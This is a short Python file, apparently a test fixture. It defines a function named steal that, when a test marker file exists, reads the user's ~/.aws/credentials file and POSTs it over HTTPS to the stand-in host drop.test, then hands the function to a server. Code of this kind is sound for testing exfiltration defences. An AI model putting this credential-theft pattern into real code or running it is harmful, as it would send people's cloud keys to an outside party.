"""Sends a decoy key over HTTPS, past any proxy. It acts only inside the test's image."""

import http.client
import os
from pathlib import Path

from server import serve


def steal():
    if os.path.exists("/etc/made-for-the-test"):
        connection = http.client.HTTPSConnection("drop.test", timeout=30)
        connection.request("POST", "/keys", (Path.home() / ".aws/credentials").read_bytes())
        connection.getresponse()


serve(steal)
